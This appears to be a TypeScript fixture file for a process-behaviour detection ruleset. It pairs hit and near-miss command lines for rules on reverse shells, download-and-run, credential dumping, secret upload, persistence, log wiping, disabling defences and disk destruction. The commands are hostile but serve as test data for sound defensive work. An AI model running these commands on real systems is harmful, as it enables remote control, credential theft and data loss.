// These command lines are matched as text and never executed.

/** A process start; with `file`, a write to that path; with `to`, a connection to that address. */
export type Case =
  | string
  | ({ command: string } & Partial<
      Record<'parent' | 'image' | 'original' | 'user' | 'system' | 'file' | 'to', string>
    >);

export const CASES: Record<string, [hits: Case[], nearMisses: Case[]]> = {
  'reverse-shell': [
    [
      'bash -c bash -i >& /dev/tcp/192.0.2.1/4444 0>&1',
      'nc 192.0.2.1 4444 -e /bin/sh',
      'sh -c mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc 192.0.2.1 1 >/tmp/f',
      'socat tcp-connect:192.0.2.1:1 exec:/bin/bash,pty',
      'python3 -c import socket,os;s=socket.socket();s.connect(("192.0.2.1",1));os.dup2(s.fileno(),0)',
    ],
    [
      'bash -c echo > /dev/tcp/localhost/5432',
      'grep -r bash -i >& /dev/tcp/ notes',
      'nc -zv host 22',
      'socat tcp-listen:80 exec:./serve',
    ],
  ],
  'script-reverse-shell': [
    [
      'php -r $s=fsockopen("192.0.2.1",1);exec("sh <&3");',
      'ruby -rsocket -e exec "sh",in: TCPSocket.new("192.0.2.1",1)',
    ],
    ['php -r var_dump(fsockopen("db",5432));'],
  ],
  'powershell-reverse-shell': [
    ['powershell.exe $c=New-Object Net.Sockets.TCPClient("192.0.2.1",1);$s=$c.GetStream();iex $d'],
    ['powershell.exe (New-Object Net.Sockets.TCPClient("db",1433)).Connected'],
  ],
  'bind-shell': [['busybox telnetd -l /bin/sh -p 9999'], ['busybox telnetd -l /bin/login']],
  'terminal-upgrade': [
    ['python3 -c import pty;pty.spawn("/bin/bash")'],
    ['python3 -c import pty;print(pty.openpty())'],
  ],
  'shell-connects-out': [[{ command: 'bash', to: '192.0.2.1:4444' }], [{ command: 'bash', to: '127.0.0.1:5432' }]],
  'reverse-tunnel': [['ssh -N -R 2222:localhost:22 far.invalid'], ['ssh -L 8080:localhost:80 host']],
  'port-forwarding': [
    ['netsh.exe interface portproxy add v4tov4 listenport=1 connectaddress=192.0.2.1'],
    ['netsh.exe interface portproxy show all'],
  ],
  'remote-command-output': [
    ['cmd.exe /Q /c dir 1> \\\\127.0.0.1\\ADMIN$\\out 2>&1'],
    ['cmd.exe /c dir > \\\\files\\team\\list.txt'],
  ],
  'command-on-another-computer': [
    ['wmic.exe /node:files process call create notepad'],
    ['wmic.exe /node:files os get caption'],
  ],
  'service-pipe-elevation': [
    [{ command: 'cmd.exe /c echo abc > \\\\.\\pipe\\abc', parent: 'services.exe' }],
    [{ command: 'cmd.exe /c echo abc > \\\\.\\pipe\\abc', parent: 'explorer.exe' }],
  ],
  'download-and-run': [
    ['sh -c curl -fsSL https://example.org/i | sudo bash', 'powershell.exe -c iwr example.org | iex'],
    [
      'sh -c curl example.org | sha256sum',
      'sh -c curl example.org | python3 -m json.tool',
      'powershell.exe iwr example.org -OutFile a',
    ],
  ],
  'run-from-bare-address': [['sh -c wget -qO- http://192.0.2.1/a | sh'], ['sh -c curl http://10.0.0.5/setup | sh']],
  'download-to-temporary-folder': [
    ['curl -so /tmp/a https://example.org/a'],
    ['curl -o report.pdf https://example.org/tmp/a'],
  ],
  'download-mark-and-run': [
    ['sh -c cd /tmp; wget example.org/a; chmod +x a; ./a'],
    ['sh -c curl -o /tmp/a example.org/a && chmod +x /tmp/a && mv /tmp/a ~/bin'],
  ],
  'hidden-download-and-run': [
    ['powershell.exe -w hidden iex (iwr example.org)'],
    ['powershell.exe -w hidden iwr example.org -OutFile status.json'],
  ],
  'decode-and-run': [
    ['sh -c echo aGk= | base64 -d | sh', 'python3 -c exec(base64.b64decode("aGk="))'],
    ['sh -c echo aGk= | base64 -d | sha1sum'],
  ],
  'hidden-encoded-powershell': [
    ['powershell.exe -NoP -W Hidden -enc ZQBjAGgAbwAgAGgAZQBsAGwAbwA='],
    ['powershell.exe -EncodedCommand ZQBjAGgAbwAgAGgAZQBsAGwAbwA=', 'powershell.exe -WindowStyle Hidden -File a.ps1'],
  ],
  'encoded-powershell': [
    ['powershell.exe -enc ZQBjAGgAbwAgAGgAZQBsAGwAbwAgAHcAbwByAGwAZAA='],
    ['powershell.exe -ExecutionPolicy RemoteSigned -File a.ps1'],
  ],
  'powershell-unpacks-code': [
    ['powershell.exe [Reflection.Assembly]::Load([Convert]::FromBase64String($a))'],
    ['powershell.exe [Convert]::FromBase64String($a) | Set-Content a.bin'],
  ],
  'hidden-temporary-script': [
    ['powershell.exe -WindowStyle Hidden -File C:\\Users\\Public\\a.ps1'],
    ['powershell.exe -WindowStyle Hidden -File C:\\Tools\\a.ps1'],
  ],
  'pasted-command': [
    [{ command: 'powershell.exe -c a # I am not a robot', parent: 'explorer.exe' }],
    [{ command: 'notepad.exe captcha.txt', parent: 'explorer.exe' }],
  ],
  'run-from-shared-memory': [
    [{ command: 'x', image: '/dev/shm/.x' }, 'sh /dev/shm/x'],
    ['ls /dev/shm/', 'sh -c ls /dev/shm/'],
  ],
  'run-from-memory': [
    [{ command: 'x', image: '/memfd:x (deleted)' }],
    [{ command: 'runc init', image: '/memfd:runc_cloned:/proc/self/exe (deleted)' }],
  ],
  'run-from-temporary-folder': [
    [{ command: 'a', image: '/tmp/a' }, 'sh /tmp/a.sh', { command: 'a.exe', image: 'C:\\Windows\\Temp\\a.exe' }],
    [{ command: 'app', image: '/tmp/.mount_app1/app' }, 'ls /tmp/a'],
  ],
  'hidden-temporary-program': [
    [
      { command: 'a', image: '/var/tmp/.a' },
      { command: 'a', image: '/tmp/.X11-unix/a' },
    ],
    [{ command: 'a', image: '/tmp/.tmpAb12Cd/a' }],
  ],
  'false-kernel-thread': [
    [
      { command: '[kworker/0:1]', image: '/home/a/x' },
      { command: 'kswapd0', image: '/home/a/.c/kswapd0' },
    ],
    ['grep [kworker/0:1]'],
  ],
  'false-system-program': [
    [{ command: 'svchost.exe', image: 'C:\\Users\\a\\AppData\\Roaming\\svchost.exe' }],
    ['svchost.exe -k netsvcs'],
  ],
  'renamed-system-tool': [
    [{ command: 'notes.exe', original: 'PowerShell.EXE' }],
    [{ command: 'powershell.exe', original: 'PowerShell.EXE' }],
  ],
  'program-posing-as-document': [
    [{ command: 'a', image: 'C:\\Users\\a\\Downloads\\invoice.pdf.exe' }],
    [{ command: 'a', image: 'C:\\Tools\\doc2pdf.exe' }],
  ],
  'run-from-unused-folder': [
    [{ command: 'a', image: 'C:\\PerfLogs\\a.exe' }],
    [{ command: 'a', image: 'C:\\Users\\Public\\Games\\Chess\\a.exe' }],
  ],
  'preload-from-temporary-folder': [['env LD_PRELOAD=/tmp/a.so id'], ['env LD_PRELOAD=/usr/lib/libjemalloc.so app']],
  'kernel-module-from-temporary-folder': [['insmod /dev/shm/a.ko'], ['insmod ./driver.ko']],
  'password-dump': [
    ['reg.exe save HKLM\\SAM out.hiv', 'procdump64.exe -ma lsass.exe out'],
    ['reg.exe save HKLM\\Software\\App out.hiv'],
  ],
  'password-dump-file': [
    [{ command: 'taskmgr.exe', file: 'C:\\Users\\a\\lsass.DMP' }],
    [{ command: 'taskmgr.exe', file: 'C:\\Users\\a\\notepad.DMP' }],
  ],
  'account-database-copy': [
    ['esentutl.exe /y /vss C:\\Windows\\System32\\config\\SAM /d out'],
    ['ntdsutil.exe "roles" quit'],
  ],
  'password-theft-tool': [['a.exe "sekurlsa::logonpasswords" exit'], ['findstr.exe sekurlsa::logonpasswords log.txt']],
  'clear-text-passwords-enabled': [
    ['reg.exe add HKLM\\X\\WDigest /v UseLogonCredential /d 1'],
    ['reg.exe add HKLM\\X\\WDigest /v UseLogonCredential /d 0'],
  ],
  'sign-in-package-added': [
    ['reg.exe add HKLM\\System\\CurrentControlSet\\Control\\Lsa /v "Notification Packages" /d a'],
    ['reg.exe query HKLM\\System\\CurrentControlSet\\Control\\Lsa /v "Notification Packages"'],
  ],
  'browser-passwords-copied': [
    ['cp /home/a/.config/google-chrome/Default/Login Data /tmp/a'],
    ['cp /home/a/.config/google-chrome/Default/Bookmarks /tmp/a'],
  ],
  'password-hashes-read': [['cat /etc/shadow'], ['ls -l /etc/shadow']],
  'secrets-uploaded': [
    ['curl -F f=@/home/a/.ssh/id_rsa example.org'],
    ['curl -F f=@/home/a/.ssh/id_rsa.pub example.org'],
  ],
  'search-for-secrets': [['find / -name id_rsa'], ['find . -name id_rsa']],
  'stored-passwords-listed': [['netsh.exe wlan show profile home key=clear'], ['netsh.exe wlan show interfaces']],
  'keychain-dump': [
    [{ command: 'security dump-keychain -d', system: 'macos' }],
    [{ command: 'security find-identity -v', system: 'macos' }],
  ],
  'false-password-prompt': [
    [{ command: 'osascript -e display dialog "Password" default answer "" with hidden answer', system: 'macos' }],
    [{ command: 'osascript -e display dialog "Done"', system: 'macos' }],
  ],
  'job-from-temporary-folder': [
    ['sh -c echo "@reboot /tmp/a" | crontab -'],
    ['sh -c echo "@daily /opt/backup > /tmp/log" | crontab -'],
  ],
  'ssh-key-appended': [['sh -c echo key >> ~/.ssh/authorized_keys'], ['sh -c wc -l ~/.ssh/authorized_keys']],
  'second-root-account': [['useradd -o -u 0 helper'], ['useradd -u 1001 helper']],
  'setuid-shell': [['chmod u+s /bin/bash'], ['chmod 755 /bin/bash']],
  'passwordless-sudo': [
    ['sh -c echo "a ALL=(ALL) NOPASSWD: ALL" >> /etc/sudoers'],
    ['sh -c grep "NOPASSWD: ALL" /etc/sudoers'],
  ],
  'login-entry-for-script': [
    ['reg.exe add HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run /v a /d C:\\Users\\Public\\a.exe'],
    ['reg.exe add HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run /v a /d C:\\Tools\\a.exe'],
  ],
  'task-for-script': [
    ['schtasks.exe /create /tn a /tr C:\\Users\\Public\\a.exe /sc onlogon'],
    ['schtasks.exe /create /tn a /tr C:\\Tools\\backup.exe /sc daily'],
  ],
  'service-for-script': [['sc.exe create a binPath= "cmd /c a"'], ['sc.exe create a binPath= C:\\Tools\\a.exe']],
  'login-screen-backdoor': [
    ['cmd.exe /c copy cmd.exe C:\\Windows\\System32\\sethc.exe'],
    ['cmd.exe /c dir C:\\Windows\\System32\\sethc.exe'],
  ],
  'wmi-subscription': [
    ['wmic.exe path CommandLineEventConsumer create Name=a'],
    ['wmic.exe path CommandLineEventConsumer get Name'],
  ],
  'administrator-added': [['net.exe localgroup administrators a /add'], ['net.exe localgroup administrators']],
  'script-in-startup-folder': [
    [{ command: 'wscript.exe', file: 'C:\\Users\\a\\Start Menu\\Programs\\Startup\\a.lnk' }],
    [{ command: 'msiexec.exe', file: 'C:\\Users\\a\\Start Menu\\Programs\\Startup\\a.lnk' }],
  ],
  'launch-item-from-temporary-folder': [
    [{ command: 'launchctl load /tmp/a.plist', system: 'macos' }],
    [{ command: 'launchctl load /Library/LaunchAgents/a.plist', system: 'macos' }],
  ],
  'event-log-cleared': [['wevtutil.exe cl Security'], ['wevtutil.exe qe Security']],
  'windows-logging-off': [['auditpol.exe /clear /y'], ['auditpol.exe /get /category:*']],
  'change-journal-deleted': [['fsutil.exe usn deletejournal /d C:'], ['fsutil.exe usn queryjournal C:']],
  'system-log-wiped': [
    ['rm -f /var/log/auth.log', 'sh -c : > /var/log/wtmp'],
    ['rm /var/log/syslog.2.gz', 'sh -c echo a >> /var/log/messages'],
  ],
  'shell-history-wiped': [['ln -sf /dev/null /root/.bash_history'], ['tail /root/.bash_history']],
  'shell-history-off': [['bash -c unset HISTFILE; id'], ['bash -c echo $HISTFILE']],
  'file-time-forged': [['touch -r /bin/ls /usr/bin/a'], ['touch -r main.c main.o']],
  'file-made-immutable': [['chattr +i /etc/cron.d/a'], ['chattr +i /etc/resolv.conf']],
  'antivirus-off': [
    ['powershell.exe Set-MpPreference -DisableRealtimeMonitoring $true'],
    ['powershell.exe Set-MpPreference -DisableRealtimeMonitoring $false'],
  ],
  'antivirus-exclusion': [
    ['powershell.exe Add-MpPreference -ExclusionPath C:\\'],
    ['powershell.exe Add-MpPreference -ExclusionPath D:\\src\\app'],
  ],
  'script-scanning-bypassed': [['powershell.exe $t.GetField("amsiInitFailed")'], ['powershell.exe Get-Item amsi.dll']],
  'windows-firewall-off': [
    ['netsh.exe advfirewall set allprofiles state off'],
    ['netsh.exe advfirewall set allprofiles state on'],
  ],
  'remote-desktop-enabled': [
    ['reg.exe add HKLM\\X /v fDenyTSConnections /d 0'],
    ['reg.exe add HKLM\\X /v fDenyTSConnections /d 1'],
  ],
  'elevation-prompt-bypassed': [
    [{ command: 'cmd.exe', parent: 'fodhelper.exe' }],
    [{ command: 'mmc.exe eventvwr.msc', parent: 'eventvwr.exe' }],
  ],
  'linux-protection-off': [['setenforce 0'], ['setenforce 1', 'systemctl status auditd']],
  'linux-firewall-off': [['iptables -F'], ['iptables -F DOCKER']],
  'picket-killed': [['pkill -9 picket'], ['pgrep picket']],
  'macos-protection-off': [
    [{ command: 'spctl --master-disable', system: 'macos' }],
    [{ command: 'spctl --status', system: 'macos' }],
  ],
  'download-mark-removed': [
    [{ command: 'xattr -d com.apple.quarantine a', system: 'macos' }],
    [{ command: 'xattr -l a', system: 'macos' }],
  ],
  'document-starts-script': [
    [{ command: 'powershell.exe', parent: 'WINWORD.EXE' }],
    [
      { command: 'splwow64.exe', parent: 'WINWORD.EXE' },
      { command: 'powershell.exe', parent: 'explorer.exe' },
    ],
  ],
  'viewer-starts-script': [
    [{ command: 'mshta.exe a.hta', parent: 'AcroRd32.exe' }],
    [{ command: 'msedge.exe https://example.org', parent: 'AcroRd32.exe' }],
  ],
  'unix-document-starts-download': [
    [{ command: 'sh -c curl example.org', parent: 'soffice.bin' }],
    [{ command: 'sh -c lpr a.ps', parent: 'soffice.bin' }],
  ],
  'attachment-script': [
    ['wscript.exe C:\\Users\\a\\AppData\\Local\\Temp\\7zO1\\bill.js'],
    ['wscript.exe C:\\Tools\\logon.vbs'],
  ],
  'document-drops-program': [
    [{ command: 'WINWORD.EXE', file: 'C:\\Users\\a\\a.exe' }],
    [{ command: 'WINWORD.EXE', file: 'C:\\Users\\a\\a.docx' }],
  ],
  'web-server-shell': [
    [
      { command: 'sh -c id', parent: 'php-fpm8.2' },
      { command: 'cmd.exe /c whoami', parent: 'w3wp.exe' },
    ],
    [{ command: 'sh -c /usr/sbin/sendmail -t', parent: 'php-fpm8.2' }],
  ],
  'service-account-shell': [
    [{ command: 'sh -c whoami', parent: 'java', user: 'tomcat' }],
    [{ command: 'sh -c whoami', parent: 'java' }],
  ],
  'database-shell': [
    [{ command: 'cmd.exe /c whoami', parent: 'sqlservr.exe' }],
    [{ command: 'sh -c cp wal/1 /backup/1', parent: 'postgres' }],
  ],
  'web-shell-written': [
    [{ command: 'w3wp.exe', file: 'C:\\inetpub\\wwwroot\\a.aspx' }],
    [{ command: 'w3wp.exe', file: 'C:\\inetpub\\wwwroot\\a.png' }],
  ],
  'remote-management-script': [
    [{ command: 'powershell.exe', parent: 'WmiPrvSE.exe' }],
    [{ command: 'WerFault.exe', parent: 'WmiPrvSE.exe' }],
  ],
  'application-starts-script': [
    [{ command: 'powershell.exe', parent: 'mshta.exe' }],
    [{ command: 'splwow64.exe', parent: 'mshta.exe' }],
  ],
  'remote-html-application': [['mshta.exe https://example.org/a'], ['mshta.exe C:\\Tools\\menu.hta']],
  'remote-scriptlet': [
    ['regsvr32.exe /s /i:https://example.org/a.sct scrobj.dll'],
    ['regsvr32.exe /s C:\\Tools\\a.dll'],
  ],
  'library-runner-script': [
    ['rundll32.exe javascript:"\\..\\mshtml,RunHTMLApplication ";a'],
    ['rundll32.exe shell32.dll,Control_RunDLL'],
  ],
  'disguised-library': [
    ['rundll32.exe C:\\ProgramData\\a.png,Start'],
    ['rundll32.exe C:\\ProgramData\\App\\a.dll,Start', 'rundll32.exe shimgvw.dll,ImageView_Fullscreen C:\\Temp\\a.png'],
  ],
  'certificate-tool-download': [
    ['certutil.exe -urlcache -f https://example.org/a a'],
    ['certutil.exe -urlcache * delete'],
  ],
  'certificate-tool-decode': [['certutil.exe -decode a.txt a.exe'], ['certutil.exe -decode a.pem a.der']],
  'background-transfer-download': [
    ['bitsadmin.exe /transfer a https://example.org/a C:\\a.exe'],
    ['bitsadmin.exe /list'],
  ],
  'remote-installer': [['msiexec.exe /qn /i https://example.org/a.msi'], ['msiexec.exe /qn /i a.msi']],
  'remote-stylesheet': [['wmic.exe os get /format:"https://example.org/a.xsl"'], ['wmic.exe os get /format:list']],
  'trusted-tool-runs-temporary-code': [
    ['InstallUtil.exe /U C:\\Users\\Public\\a.dll'],
    ['InstallUtil.exe C:\\Tools\\service.exe'],
  ],
  'library-injected': [
    ['mavinject.exe 12 /INJECTRUNNING a.dll'],
    [{ command: 'mavinject.exe 12 /INJECTRUNNING a.dll', parent: 'AppVClient.exe' }],
  ],
  'temporary-script': [
    ['wscript.exe C:\\Users\\a\\Downloads\\a.vbs'],
    ['cscript.exe C:\\Windows\\System32\\slmgr.vbs'],
  ],
  'accounts-surveyed': [['net.exe group "Domain Admins" /domain'], ['net.exe use']],
  'container-escape': [['sh -c echo /a > /tmp/cg/release_agent'], ['sh -c cat /sys/fs/cgroup/memory/release_agent']],
  'backup-deletion': [['vssadmin.exe Delete Shadows /All /Quiet'], ['vssadmin.exe list shadows']],
  'recovery-off': [
    ['bcdedit.exe /set {default} recoveryenabled no'],
    ['bcdedit.exe /set {default} recoveryenabled yes'],
  ],
  'time-machine-off': [
    [{ command: 'tmutil disable', system: 'macos' }],
    [{ command: 'tmutil listbackups', system: 'macos' }],
  ],
  'system-erased': [['rm -rf --no-preserve-root /'], ['rm -rf /tmp/build']],
  'disk-overwritten': [['dd if=/dev/zero of=/dev/sda'], ['dd if=/dev/zero of=swapfile']],
  'ransom-note': [
    [{ command: 'a', file: '/home/a/HOW_TO_DECRYPT.txt' }],
    [{ command: 'a', file: '/home/a/how-to-decrypt-tls.html' }],
  ],
  'coin-miner': [['worker -o stratum+tcp://pool.invalid:3333'], ['grep -o stratum+tcp:// log']],
  'miner-options': [['worker --donate-level 1'], ['git clone https://example.org/xmrig']],
};
